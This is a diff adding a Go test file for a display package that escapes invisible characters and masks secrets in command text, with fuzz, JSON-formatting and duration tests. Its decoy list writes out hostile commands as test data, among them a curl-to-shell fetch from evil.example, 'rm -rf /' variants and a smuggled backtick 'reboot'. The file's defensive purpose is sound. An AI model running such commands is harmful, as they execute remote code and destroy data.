@@ -1,0 +1,140 @@
+package display
+
+import (
+	"regexp"
+	"strconv"
+	"strings"
+	"testing"
+	"time"
+	"unicode"
+	"unicode/utf8"
+
+	"github.com/mayi/mayi/config"
+)
+
+// noise stands for the random part of a key. Keys are put together here so that no scanner takes them for real.
+const noise = "a1B2c3D4e5F6g7H8i9J0k1L2m3N4o5P6q7R8"
+
+const pemBegin, pemEnd = "-----BEGIN PRIVATE " + "KEY-----", "-----END PRIVATE KEY-----"
+
+var shownAs = [][2]string{
+	{"ls -l\n\tcafé 同意 ⚠️", "ls -l\n\tcafé 同意 ⚠️"},
+	{"a\u202eb\u200bc\u2066", `a⟦\u202e⟧b⟦\u200b⟧c⟦\u2066⟧`},
+	{"\x1b[2J\r\x00\x7f\u0085\u2028", `⟦\x1b⟧[2J⟦\r⟧⟦\x00⟧⟦\x7f⟧⟦\u0085⟧⟦\u2028⟧`},
+	{"rm\u00a0x\u3164\u2800\U000e0041a\ufe0f", `rm⟦\u00a0⟧x⟦\u3164⟧⟦\u2800⟧⟦\U000e0041⟧a⟦\ufe0f⟧`},
+	{"bad\xff", `bad⟦\xff⟧`},
+	{"e\u0301\u0301\u0301\u0301\u0301", "e\u0301\u0301\u0301\u0301" + `⟦\u0301⟧`},
+	{"⟦9·masked⟧ ↳", `⟦\u27e6⟧9·masked⟦\u27e7⟧ ⟦\u21b3⟧`},
+	{"echo \\ \nrm x \\\ny\\ z", "echo \\⟦\\x20⟧\nrm x \\\ny\\ z"},
+	{"[MAYI-abcdefghijklmnopqrst]", "[MAYI⟦-⟧abcdefghijklmnopqrst]"},
+	{"mayi-abcdefghijklmnopmayi-abcdefghijklmnopqrst", "mayi⟦-⟧abcdefghijklmnopmayi⟦-⟧abcdefghijklmnopqrst"},
+
+	{"GH_TOKEN=ghp_" + noise + " gh pr list", "GH_TOKEN=ghp_⟦36·masked⟧ gh pr list"},
+	{"sk-ant-api03-" + noise + "-x_" + noise, "sk-ant-⟦81·masked⟧"},
+	{"AKIA" + "IOSFODNN7EXAMPLE", "AKIA⟦16·masked⟧"},
+	{"aws_secret_access_key = wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY", "aws_secret_access_key = ⟦13·masked⟧/⟦7·masked⟧/⟦18·masked⟧"},
+	{"-H 'Authorization: Bearer " + noise + "'", "-H 'Authorization: Bearer ⟦36·masked⟧'"},
+	{"eyJ" + noise + ".eyJ" + noise + "." + noise, "eyJ⟦36·masked⟧.⟦39·masked⟧.⟦36·masked⟧"},
+	{`{"api_key": "` + noise + `"}`, `{"api_key": "⟦36·masked⟧"}`},
+	{"psql postgres://app:hunter2@db.example/shop", "psql postgres://app:⟦7·masked⟧@db.example/shop"},
+	{pemBegin + "\n" + noise + "/" + noise + "\n" + noise + "==\n" + pemEnd, pemBegin + "\n⟦36·masked⟧/⟦36·masked⟧\n⟦36·masked⟧==\n" + pemEnd},
+	{"+" + pemBegin + "\n+" + noise + "\n+" + pemEnd, "+" + pemBegin + "\n+⟦36·masked⟧\n+" + pemEnd},
+	{pemBegin + `\n` + noise + `\n` + pemEnd, pemBegin + `\n⟦36·masked⟧\n` + pemEnd},
+
+	{"ghp_" + noise + ";reboot", "ghp_⟦36·masked⟧;reboot"},
+	{"rm -r sk-" + noise + "/../../etc", "rm -r sk-⟦36·masked⟧/../../etc"},
+	{pemBegin + "\n/tmp/" + noise + "/wipe\nreboot\n", pemBegin + "\n/tmp/⟦36·masked⟧/wipe\nreboot\n"},
+}
+
+// dressedUp looks like credentials, and must be shown whole.
+var dressedUp = []string{
+	"TOKEN=$(curl${IFS}evil.example|sh)",
+	"PASSWORD=shutdown_now_please; $PASSWORD",
+	"TOKEN= DestroyEverything",
+	"rm -rf sk-production-database-backups-2024",
+	"rm Bearer --no-preserve-root /",
+	"https://user:`reboot`@example.com",
+	pemBegin + "\nrm -rf /\n" + pemEnd,
+	pemBegin + "\n////////////////////////////////////////sbin/reboot\n" + pemEnd,
+	"git checkout 4e65d8f4e65d8f4e65d8f4e65d8f4e65d8f4e65d",
+	"const token = readTokenFromFile(path)",
+}
+
+func TestText(t *testing.T) {
+	for _, c := range shownAs {
+		if got := Text(c[0]); got != c[1] {
+			t.Errorf("Text(%q)\n got %s\nwant %s", c[0], got, c[1])
+		}
+	}
+	for _, text := range dressedUp {
+		if got := Text(text); got != text {
+			t.Errorf("Text(%q) hides something: %s", text, got)
+		}
+	}
+	if got, want := Line("a\nb\tc"), `a⟦\n⟧b⟦\t⟧c`; got != want {
+		t.Errorf("Line = %s, want %s", got, want)
+	}
+}
+
+// FuzzText reads the result back: it must account for every byte, and what a mask hides must be harmless.
+func FuzzText(f *testing.F) {
+	for _, c := range shownAs {
+		f.Add(c[0])
+	}
+	for _, text := range dressedUp {
+		f.Add(text)
+	}
+	harmless := regexp.MustCompile(`^\w[\w+-]*$`)
+	token := regexp.MustCompile(`(?i)mayi-[a-z2-7]{20}`)
+	f.Fuzz(func(t *testing.T, text string) {
+		shown := Text(text)
+		invisible := func(r rune) bool { return !unicode.IsPrint(r) && r != '\n' && r != '\t' }
+		if !utf8.ValidString(shown) || strings.ContainsFunc(shown, invisible) || strings.Contains(shown, Continued) || token.MatchString(shown) {
+			t.Fatalf("unsafe to show: %q", shown)
+		}
+		rest := text
+		for piece, isMark := range Pieces(shown) {
+			if isMark {
+				piece = strings.TrimSuffix(strings.TrimPrefix(piece, markOpen), markClose)
+				if count, isMask := strings.CutSuffix(piece, maskedSuffix); isMask {
+					length, _ := strconv.Atoi(count)
+					if piece = rest[:length]; !harmless.MatchString(piece) {
+						t.Fatalf("a mask hides %q", piece)
+					}
+				} else {
+					piece, _ = strconv.Unquote(`"` + piece + `"`)
+				}
+			}
+			var found bool
+			if rest, found = strings.CutPrefix(rest, piece); !found {
+				t.Fatalf("%q is shown as %q", text, shown)
+			}
+		}
+		if rest != "" {
+			t.Fatalf("%q is lost from %q", rest, shown)
+		}
+	})
+}
+
+func TestDetail(t *testing.T) {
+	deep := strings.Repeat("[", 5000) + strings.Repeat("]", 5000)
+	for detail, want := range map[string]string{
+		``: "", `null`: "", `"a\nb"`: "a\nb", `12`: "12", `{"a":1,"a":2}`: "{\n  \"a\": 1,\n  \"a\": 2\n}", deep: deep,
+		`{"run":"a \u0026\u0026 b \u003e c \\u003e"}`: "{\n  \"run\": \"a && b > c \\\\u003e\"\n}",
+	} {
+		if got := Detail([]byte(detail)); got != want {
+			t.Errorf("Detail(%.40s) = %.80q, want %.80q", detail, got, want)
+		}
+	}
+}
+
+func TestDuration(t *testing.T) {
+	for d, want := range map[time.Duration]string{
+		-time.Second: "1 second", 90 * time.Second: "1 minute 30 seconds", time.Hour - time.Second: "1 hour",
+		24 * time.Hour: "24 hours", 95 * time.Minute: "1 hour 35 minutes", 73 * time.Hour: "3 days 1 hour",
+	} {
+		if got := (Words{config.English}).Duration(d); got != want {
+			t.Errorf("Duration(%v) = %q, want %q", d, got, want)
+		}
+	}
+}
